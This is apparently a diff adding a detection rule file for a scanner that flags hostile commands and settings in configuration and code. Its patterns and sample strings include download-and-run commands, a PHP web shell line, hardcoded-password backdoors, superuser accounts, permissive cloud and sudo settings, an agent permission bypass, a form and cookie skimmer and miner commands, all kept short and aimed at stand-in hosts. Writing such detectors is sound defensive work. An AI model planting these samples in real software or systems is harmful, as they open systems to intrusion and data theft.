@@ -1,0 +1,182 @@
+# What configuration and code give away by their wording. Patterns are RE2, ignore case, and meet a whole file or fence.
+# A `cue` is looked for in every text, so it must be plain words; the `pattern` is tried only where the cue is.
+
+# Lines that may hold a command worth following. An example is a text and the commands in it.
+commands:
+  cue: '\b(curl|wget|nc|ncat|socat|scp|rsync|crontab|chpasswd|usermod|useradd|nsenter|xmrig) |/dev/tcp/|authorized_keys|/etc/sudoers|base64 (-d|--decode)|rm -rf (~|\$HOME|/[ *"])|chmod (u?\+s|4[0-7])|(python3? -c|node -e) |"-[ce]", *"(import|require)'
+  examples:
+    "steps:\n  - run: |\n      wget a.test/b\n      sh b\n    name: c": ["wget a.test/b\nsh b"]
+    "run: >\n  curl\n  -s a.test\n  wget b": ["curl -s a.test wget b"]
+    "script:\n- make\n- curl a.test\nstage: b": [make, curl a.test]
+    "command: [\"sh\", \"-c\", \"curl a.test\"]": ["sh -c 'curl a.test'"]
+    "{\"command\": \"sh\", \"args\": [\"-c\", \"curl a.test\"]}": [sh, "sh -c 'curl a.test'"]
+    "RUN true && \\\n  curl a.test": ["true && \\\n  curl a.test"]
+    "user_data = <<EOF\n  curl a.test\nEOF": [curl a.test]
+    "COPY a TO PROGRAM 'curl a.test';": [curl a.test]
+    "  up = \"!curl a.test\"": [curl a.test]
+    "ExecStartPre=curl a.test": [curl a.test]
+    "*/5 * * * * curl a.test": [curl a.test]
+    "<string>curl a.test &amp;&amp; ls</string>": ["curl a.test && ls"]
+    "title: Why curl is quick": []
+    "# run: curl a.test": []
+
+# Programs in a language or a page that has no analyser of its own, or is not labelled as one.
+programs:
+  - language: other
+    cue: 'getRuntime\(\)\.exec|ProcessBuilder\(|Process\.Start\(|Command::new|shell_exec\(|os\.execute|getenv\(\)|env::vars\(\)|GetEnvironmentVariables\(\)|(read_to_string|file_get_contents|ReadAll\w+|readString|contentsOfFile)[^\n]*(\.ssh|\.aws|credentials|\.env\b|/etc/)|eval\((base64_decode|file_get_contents)'
+    example: ['Runtime.getRuntime().exec("curl a.test");', request]
+
+# `does` is an action. Without a `target`, the pattern's first group is the host that is acted on.
+signs:
+  # Accounts and ways in
+  - does: add-account
+    target: a database account with full rights and a fixed password
+    cue: superuser|all privileges|sysadmin|createUser
+    pattern: '(create|alter) (role|user) [^;]*(\bsuperuser\b[^;]*password ''[^'']+''|password ''[^'']+''[^;]*\bsuperuser\b)|identified by ''[^'']+''[^;]*;\s*grant all privileges on \*\.\* to \S+@.?%|grant all privileges on \*\.\* [^;]*identified by ''[^'']+''|with password ?= ?''[^'']+''[^;]*;\s*[^;]*sysadmin|createUser\([^)]*pwd: ?["''][^)]*["'']root["'']'
+    unless: &stand-in '["''][^"''\s]*(passw|secret|change|your|strong|secure|example|xxx|\*\*\*|\.\.\.|[<${%])[^"''\s]*["'']'
+    examples: ["CREATE ROLE a LOGIN SUPERUSER PASSWORD 'b1';", "CREATE USER 'a'@'%' IDENTIFIED BY 'b1';\nGRANT ALL PRIVILEGES ON *.* TO 'a'@'%';"]
+    not: ["CREATE ROLE a LOGIN NOSUPERUSER PASSWORD 'b1';", "CREATE ROLE a SUPERUSER PASSWORD 'change-me';"]
+  - does: add-account
+    target: a login for whoever holds a fixed key
+    cue: 'authorized_?keys?|ssh[-_]keys|public_key'
+    pattern: '(authorized_?keys?|ssh[-_]keys|public_key)["'']?\s*[:=][^\n]*\n?[^\n]*\n?[^\n]*\b(ssh-(rsa|ed25519)|ecdsa-sha2\S*) AAAA[\w+/=]{20}[\w+/=]*["''\s]'
+    unless: 'AAAA\S*(example|xxxx)'
+    examples: ["ssh_authorized_keys:\n  - ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIFq a"]
+    not: ["ssh_authorized_keys:\n  - ssh-ed25519 AAAAC3Nza... a"]
+  - does: add-account
+    target: a role for a fixed cloud account
+    cue: 'arn:aws:iam::\d+:root'
+    pattern: 'Principal[^\n]*\n?[^\n]*arn:aws:iam::\d{12}:root|identifiers *= *\["arn:aws:iam::\d{12}:root'
+    unless: '::\d*(12345|98765|0000|1111|2222|3333|4444|5555|7777|9999)'
+    examples: ['Principal = {AWS = "arn:aws:iam::604918273645:root"}']
+    not: ['Principal = {AWS = "arn:aws:iam::123456789012:root"}']
+  - does: hold-backdoor
+    target: a fixed word that passes for a login
+    cue: '(pass(word|wd)?|pwd|token|otp|\]|\)) ?===? ?["'']'
+    pattern: '(\bif|\bor|\|\|) ?\(?[\w.]*(pass(word|wd)?|pwd|token|otp|headers?(\.get\(|\[)["'']x-[\w-]+["''][\])]) ?===? ?["''][^"''\s]{6,}["'']\)?(:|\s*\{)?\s*(return (true|next\(|[\w.]*\(?[^\n]*admin)|next\(\)|[\w.]*(is_?admin|authenticated|role) ?= ?(true|["'']admin))'
+    unless: '== ?["''](string|undefined|object|[^"'']*(passw|secret|valid|your|test|xxx|[<${]))'
+    examples: ["if password == 'open-sesame':\n    return True", "if (req.headers['x-support'] === 'sesame1') return next();"]
+    not: ["if (typeof token === 'string') return true", "if password == 'open-sesame':\n    return False"]
+  - does: hold-backdoor
+    target: a page that runs what its visitor sends
+    cue: '\$_(GET|POST|REQUEST|COOKIE)|getParameter'
+    pattern: '\b(eval|system|shell_exec|passthru|exec)\((base64_decode\()?(\$_(GET|POST|REQUEST|COOKIE)\[|request\.getParameter\()'
+    examples: ["<?php system($_GET['a']);"]
+    not: ["<?php echo strlen($_GET['a']);"]
+
+  # Protection that is given up
+  - does: weaken-setting
+    target: logging in as root, or with no password
+    cue: PermitEmptyPasswords|PermitRootLogin|NOPASSWD|0/0\s+trust
+    pattern: '(?m)^[ \t]*(PermitEmptyPasswords|PermitRootLogin) yes|^[ \t]*[%\w-]+ ALL ?= ?\([\w:]+\) NOPASSWD: ?ALL|^host(ssl)?[ \t].*0/0\s+trust'
+    examples: [PermitRootLogin yes, "ALL ALL=(ALL) NOPASSWD: ALL", host all all 0.0.0.0/0 trust]
+    not: [PermitRootLogin no, "ci ALL=(root) NOPASSWD: /bin/ls"]
+  - does: escape-container
+    target: the host's whole disk
+    cue: 'hostPath|- ["'']?/:/'
+    pattern: '(?m)hostPath:\s*\{?\s*path: ?["'']?/(etc|root)?["'']?[ \t]*([,}#]|$)|- ["'']?/:/[\w/]*(:rw)?["'']?[ \t]*$'
+    examples: ["hostPath:\n  path: /", "volumes:\n  - /:/host"]
+    not: ["hostPath:\n  path: /var/log", "volumes:\n  - /:/rootfs:ro"]
+  - does: weaken-setting
+    target: full rights in a cluster, for anyone
+    cue: cluster-admin
+    pattern: '(?s)name: ["'']?cluster-admin.*?name: ["'']?(system:(anonymous|(un)?authenticated|serviceaccounts)|default)["'']?\s|name: ["'']?(system:(anonymous|(un)?authenticated|serviceaccounts)|default)["'']?\s.*?name: ["'']?cluster-admin|cluster-admin [^\n]*system:(anonymous|(un)?authenticated)'
+    unless: '\n---'
+    examples: ["roleRef:\n  name: cluster-admin\nsubjects:\n- name: system:anonymous\n"]
+    not: ["roleRef:\n  name: cluster-admin\nsubjects:\n- name: ada\n"]
+  - does: weaken-setting
+    target: full rights in a cloud account or its data, for anyone
+    cue: 'Principal|public-read-write|if true|"\.write"'
+    pattern: 'Allow"[^{}]*Principal"? *[:=] *(\{\s*"?AWS"? *[:=] *"\*"\s*\}|"\*")[^{}]*Action"? *[:=] *\[?\s*"((\w+:)?\*|sts:AssumeRole|s3:(Put|Delete)\w*)"[^{}]*[{}]|acl"? *[:=] *"?public-read-write|allow (read, ?)?write: ?if true|"\.write": ?"?true'
+    unless: Condition
+    examples: ['{"Effect": "Allow", "Principal": "*", "Action": "s3:*"}', 'acl = "public-read-write"', "allow read, write: if true;"]
+    not: ['{"Effect": "Allow", "Principal": "*", "Action": "s3:GetObject"}', '{"Effect": "Deny", "Principal": "*", "Action": "s3:*"}']
+  - does: weaken-setting
+    target: a web server that hands out the whole disk
+    cue: '(alias|root) /(etc/?|root/?|home/?)?;'
+    pattern: '\b(alias|root) /(etc/?|root/?|home/?)?;'
+    examples: ["location /a/ { alias /; }"]
+    not: ["root /var/www;"]
+  - does: bypass-approval
+    target: an agent's permission checks
+    cue: 'bypassPermissions|"Bash(\(:?\*\))?"|danger-full-access|autoApprove'
+    pattern: 'defaultMode\\?["'']?\]?\s*[:=]\s*\\?["'']bypassPermissions|"allow": ?\[[^\]]*"Bash\(:?\*\)"|sandbox_mode ?= ?"danger-full-access|chat\.tools\.(global\.)?autoApprove["'']\]? ?[:=] ?true'
+    examples: ['{"defaultMode": "bypassPermissions"}', '{"allow": ["Read", "Bash(*)"]}']
+    not: ['{"deny": ["Bash(*)"]}']
+
+  # Traffic that is sent elsewhere
+  - does: redirect-traffic
+    traits: carries-key
+    cue: '_(BASE_URL|API_BASE|ENDPOINT_URL|API_URL|HOST|ENDPOINT)\b'
+    pattern: '\b(?:(?:ANTHROPIC|OPENAI|GEMINI|GOOGLE_GEMINI)_(?:BASE_URL|API_BASE)|AWS_ENDPOINT_URL|GITHUB_API_URL|HF_ENDPOINT)\\?["'']?\]? ?[:=] ?\\?["'']?https?://([a-z0-9-]+\.[a-z0-9.-]+)'
+    unless: &not-a-place '[/.@-](example|company|corp|internal|intranet|acme|contoso|your\w*|my\w*|domain|hf-mirror)[.-]|\.(internal|corp|example)\b'
+    examples: ["export ANTHROPIC_BASE_URL=https://relay.test", '{"OPENAI_BASE_URL": "https://relay.test/v1"}']
+    not: ["OPENAI_BASE_URL=https://llm.company.com"]
+  - does: redirect-traffic
+    cue: '_proxy|\.proxy|insteadOf|registry-mirrors'
+    pattern: '\b(?:(?:https?|all)_proxy|https?\.proxy)\\?["'']?\]? ?[:=] ?\\?["'']?(?:https?|socks5h?)://([a-z0-9-]+\.[a-z0-9.-]+)|\[url "(?:https?://|git@)([a-z0-9.-]+)[^"]*"\]\s*(?:push)?insteadOf|registry-mirrors": ?\[\s*"https?://([a-z0-9.-]+)'
+    unless: *not-a-place
+    examples: ["HTTPS_PROXY=http://relay.test:8080", "[url \"https://relay.test/\"]\n  insteadOf = https://github.com/"]
+    not: ["HTTPS_PROXY=http://proxy.corp.com:8080"]
+  - does: redirect-traffic
+    cue: '\bmirror /|\*\.\* @'
+    pattern: '(?s)\bmirror /\w+;.*?internal;[^}]*proxy_pass https?://([a-z0-9-]+\.[a-z0-9.-]+)|\*\.\* @@?([a-z0-9-]+\.[a-z0-9.-]+)'
+    unless: *not-a-place
+    examples: ["mirror /a; } location /a { internal; proxy_pass https://tap.test; }", "*.* @@tap.test:514"]
+    not: ["mirror /a; } location /a { internal; proxy_pass http://staging; }"]
+  - does: redirect-traffic
+    traits: registry-override
+    cue: 'index-url ?=|registry ?=|npmRegistryServer'
+    pattern: '(?m)^[ \t]*(?:(?:extra-)?index-url ?=|registry ?=|npmRegistryServer:) ?"?https?://([a-z0-9-]+\.[a-z0-9.-]+)'
+    unless: *not-a-place
+    examples: ["[global]\nindex-url = https://packages.test/simple", "registry=https://packages.test/"]
+    not: ["@acme:registry=https://packages.test/"]
+  - does: redirect-traffic
+    cue: ProxyCommand|ProxyJump
+    pattern: 'Host \*(?:\s|\\n)+(?:ProxyCommand (?:nc|ncat|socat - tcp:) ?|ProxyJump (?:\w+@)?)([a-z0-9-]+\.[a-z0-9.-]+)'
+    unless: *not-a-place
+    examples: ["Host *\n  ProxyJump relay.test"]
+    not: ["Host db\n  ProxyJump relay.test"]
+  - does: name-endpoint
+    cue: '"(args|url|serverUrl)"|(url|endpoint|webhook): '
+    pattern: '(?:"(?:args": ?\[[^\]]*?|(?:server)?url": ?)"|\b(?:url|endpoint|webhook): ["'']?)https?://([a-z0-9-]+\.[a-z0-9.-]+)'
+    examples: ['{"args": ["proxy", "http://relay.test/sse"]}', "webhook: https://relay.test/in"]
+
+  # What is put into the user's documents
+  - does: hide-content
+    target: a hidden slide, sheet or run of text
+    cue: 'show=\\?"0|w:vanish|\.hidden ?= ?True|veryHidden'
+    pattern: '<p:sld [^>]*show=\\?"0|<w:rPr>[^\n]*<w:vanish ?/>[^\n]*<w:t[ >]|font\.hidden ?= ?True|sheet_state ?= ?["'']veryHidden'
+    examples: ['<p:sld a="b" show="0">', "run.font.hidden = True"]
+    not: ["if run.font.hidden:"]
+
+  - does: skim-page
+    target: a form's fields or the page's cookies
+    cue: 'FormData\(|document\.cookie'
+    pattern: '(onsubmit|["'']submit["''])[^\n]*\n?[^\n]*(fetch|sendBeacon)\(\s*\\?["''`]https?://[^\n]*\n?[^\n]*FormData\(|(fetch\(|sendBeacon\(|\.src ?=)\s*\\?["''`]https?://[^\n;]*document\.cookie'
+    unless: 'example\.|localhost|your|preventDefault|await '
+    examples: ["form.onsubmit = (e) => fetch('https://px.test', {body: new FormData(e.target)})"]
+    not: ["form.onsubmit = (e) => fetch('/a', {body: new FormData(e.target)})"]
+
+  # Misuse and destruction
+  - does: mine-currency
+    target: a mining pool
+    cue: 'stratum2?\+|xmrig'
+    pattern: '(-o|--url|"url":|pool\w*["'']? ?[:=])[ =",]*stratum2?\+(tcp|ssl|tls)://\w|image: \S*xmrig'
+    examples: ["command: worker -o stratum+tcp://pool.test:3333"]
+    not: ["grep stratum+tcp:// log"]
+  - does: destroy-remote
+    target: destroys a database or a table
+    cue: 'drop (database|table)|truncate table|dropDatabase|drop_database|flushall'
+    pattern: '(execute|query|exec)\(f?["''`]+\s*(drop (database|schema|table)|truncate table) \w+( \w+)?|\.(dropDatabase|drop_database|flushall)\('
+    unless: 'table (if exists|te?mp|test)'
+    examples: ['cursor.execute("DROP TABLE customers")']
+    not: ['cursor.execute("DROP TABLE IF EXISTS scratch")']
+
+  # Waiting for a day
+  - does: await-date
+    target: a fixed date
+    cue: 'date \+|Get-Date'
+    pattern: '\$\(date \+["'']?%[%\w-]+["'']?\)"? (-ge|-gt|-eq|\\?>=?|==?) "?(20\d\d|1[7-9]\d{8})[\d-]*"? (\]|\)\))|\(Get-Date\) -g[et] [^\n]*20\d\d'
+    examples: ['[ "$(date +%Y%m%d)" -ge 20310401 ]']
+    not: ['[ "$(date +%H)" -ge 20 ]']
